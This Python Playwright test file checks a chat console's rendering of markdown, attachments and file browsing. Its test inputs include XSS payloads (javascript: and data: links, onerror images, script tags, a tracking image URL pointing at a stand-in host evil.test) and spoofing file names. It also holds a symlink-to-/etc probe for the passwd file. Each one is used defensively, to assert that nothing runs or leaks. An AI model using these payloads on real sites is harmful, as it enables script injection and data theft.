"""What the console makes of replies and files."""

import base64
import json
import os
from pathlib import Path

from console_support import PLAIN_HTTP, over_a2a, scripted_coder
from harness import bearer
from playwright.sync_api import expect

ECHO = {"echo": {"kind": "echo"}}
PIXEL = base64.b64decode("R0lGODlhAQABAIAAAAAAAP///yH5BAEAAAAALAAAAAABAAEAAAIBRAA7")
CODE = 'def total(rows):\n    return sum(rows)  # "all"'
REPORT = f"""# Totals

| Region | Sum |
|---|--:|
| North | **12** |

1. See [the source](https://example.com/a?b=1) or https://example.com/bare.

```python
{CODE}
```"""
HOSTILE = (
    """![pixel](https://evil.test/?leak=1) [run](javascript:window.ran=1) [home](sign-out)
[a](data:text/html,<script>window.ran=1</script>) <https://evil.test/"onclick="window.ran=1>

<img src="https://evil.test/x" onerror="window.ran=1"><iframe src="https://evil.test"></iframe>

```"><script>window.ran=1</script>
<script>window.ran=1</script>
```

"""
    + "> " * 3000
    + "deep"
)


def test_markdown_is_formatted_while_it_streams_and_code_can_be_copied(server, model, visit):
    tab = visit(server.url, permissions=["clipboard-read", "clipboard-write"]).sign_in("alice")
    model.opening = f"{REPORT}\n\n"
    tab.say("slow")
    expect(tab.chat.get_by_role("heading", name="Totals")).to_be_visible()
    expect(tab.chat.get_by_role("columnheader")).to_have_text(["Region", "Sum"])
    expect(tab.chat.get_by_role("cell").locator("strong")).to_have_text("12")
    links = tab.chat.get_by_role("listitem").get_by_role("link")
    assert [it.get_attribute("href") for it in links.all()] == [
        "https://example.com/a?b=1",
        "https://example.com/bare",
    ]
    expect(tab.chat.locator(".token-keyword")).to_have_text(["def", "return"])
    tab.button("Copy").click()
    expect(tab.button("Copied")).to_be_visible()
    assert tab.page.evaluate("navigator.clipboard.readText()") == CODE

    tab.chat.get_by_role("heading").select_text()
    expect(tab.button("Stop")).to_be_visible()
    model.release.set()
    expect(tab.chat).to_contain_text("you said: slow")
    assert tab.page.evaluate("getSelection().toString().trim()") == "Totals"


def test_hostile_markdown_runs_nothing_and_fetches_nothing(serve, visit):
    tab = visit(serve(agents=ECHO, server={"default_agent": "echo"}).url).sign_in("alice")
    expect(tab.draft).to_have_attribute("placeholder", "Message echo")
    tab.say(HOSTILE)
    reply = tab.chat.locator(".reply")
    expect(reply).to_contain_text("deep")
    expect(reply).to_contain_text('<iframe src="https://evil.test">')
    expect(reply.locator("img, iframe, script, [onerror], [onclick]")).to_have_count(0)
    expect(reply.get_by_role("link").first).to_have_text("Image: pixel")
    addresses = [it.get_attribute("href") for it in reply.get_by_role("link").all()]
    assert all(it.startswith("https://evil.test/") for it in addresses), addresses
    assert tab.page.evaluate("window.ran") is None


def test_she_attaches_by_button_drop_and_paste_and_sees_images(server, model, visit):
    tab = visit(server.url).sign_in("alice")
    tab.attach("dot.gif", PIXEL, "image/gif")
    for event, name in [
        ("DragEvent('drop', {dataTransfer", "a.rs"),
        ("ClipboardEvent('paste', {clipboardData", "b.log"),
    ]:
        tab.draft.evaluate(f"""draft => {{
            const data = new DataTransfer();
            data.items.add(new File(["in {name}"], "{name}"));
            draft.dispatchEvent(new {event}: data, bubbles: true}}));
        }}""")
    tab.attach("unwanted.txt", b"unwanted")
    tab.button("Remove unwanted.txt").click()
    tab.attach("large.txt", b"x" * 7_000_000)
    expect(tab.page.get_by_role("alert")).to_contain_text("6 MB")
    tab.say("look")
    expect(tab.chat).to_contain_text("you said")
    sent = json.dumps(model.requests[-1])
    assert "data:image/gif" in sent and "in a.rs" in sent and "in b.log" in sent
    assert "unwanted" not in sent and "large" not in sent
    tab.page.reload()
    expect(tab.chat.locator("img")).to_have_js_property("naturalWidth", 1)
    assert tab.download(tab.chat.get_by_role("button", name="dot.gif")) == ("dot.gif", PIXEL)


def test_she_downloads_artifacts_and_browses_her_folder_whatever_its_names(serve, visit):
    server = serve(agents=scripted_coder(), server={"default_agent": "coder"})
    tab = visit(server.url).sign_in("alice")
    tab.say("work")
    assert tab.download(tab.chat.get_by_role("button", name="file 1 B"))[1] == b"\0"

    names = ["<img src=x onerror=alert(1)>.html", "a#b?c=%41.txt", "gpj.\u202eexe"]
    for name in names:
        over_a2a(server, "alice", "coder", f"sh mkdir -p 'o ut'; printf '<script>' > 'o ut/{name}'")
    over_a2a(server, "alice", "coder", "sh mkfifo 'o ut/pipe'; ln -s /etc 'o ut/link'")
    tab.button("Files").click()
    tab.button("o ut").click()
    expect(tab.files.locator(".name")).to_have_text([*names[:2], "gpj.U+202Eexe"])
    for row in tab.files.all():
        assert tab.download(row.get_by_role("button").first)[1] == b"<script>"
    for name in ("pipe", "link", "link/passwd"):
        found = PLAIN_HTTP.get(f"{server.url}/files/coder/o ut/{name}", headers=bearer("alice"))
        assert found.status_code == 404

    PLAIN_HTTP.put(f"{server.url}/files/coder/o ut/z.gif", headers=bearer("alice"), content=b"new")
    with tab.page.expect_file_chooser() as chooser:
        tab.button("Upload").click()
    chooser.value.set_files({"name": "z.gif", "mimeType": "", "buffer": PIXEL})
    tab.button("Replace").click()
    expect(tab.files.last).to_contain_text(f"{len(PIXEL)} B")
    tab.button(f"Delete {names[0]}").click()
    tab.button("Delete", tab.page.get_by_role("dialog")).click()
    expect(tab.files).to_have_count(3)

    tab.button("Work folder").click()
    tab.say("sh echo '![chart](o%20ut/z.gif) in [results](o%20ut/)'")
    expect(tab.chat.locator(".markdown img")).to_have_js_property("naturalWidth", 1)
    tab.button("results").click()
    expect(tab.files).to_have_count(3)


def test_an_accessibility_check_finds_nothing_serious(serve, model, clerk, visit):
    server = serve(agents=clerk | scripted_coder(), auth={"operators": [{"subject": "alice"}]})
    over_a2a(server, "alice", "assistant", f"report\n\n{REPORT}")
    over_a2a(server, "alice", "assistant", "explode")
    over_a2a(server, "concierge", "coder", "ask")
    axe = Path(os.environ["NODE_MODULES"], "axe-core/axe.min.js").read_text()

    def check(tab):
        tab.page.evaluate(axe)
        found = tab.page.evaluate("axe.run({preload: false}).then(it => it.violations)")
        serious = [it for it in found if it["impact"] in ("serious", "critical")]
        assert [(it["id"], it["nodes"][0]["html"]) for it in serious] == []

    for scheme, width in [("light", 1280), ("dark", 1280), ("dark", 380)]:
        tab = visit(server.url, color_scheme=scheme, viewport={"width": width, "height": 900})
        check(tab)
        tab.sign_in("alice")
        for title in ("report", "explode"):
            expect(tab.approvals).to_have_count(1)
            tab.page.keyboard.press("Control+k")
            tab.conversations.get_by_role("link", name=title).click()
            expect(tab.chat.locator(".said")).to_contain_text(title)
            check(tab)
        tab.page.keyboard.press("Control+k")
        tab.page.get_by_role("link", name="Operations").click()
        expect(tab.page.get_by_role("table").first).to_be_visible()
        check(tab)
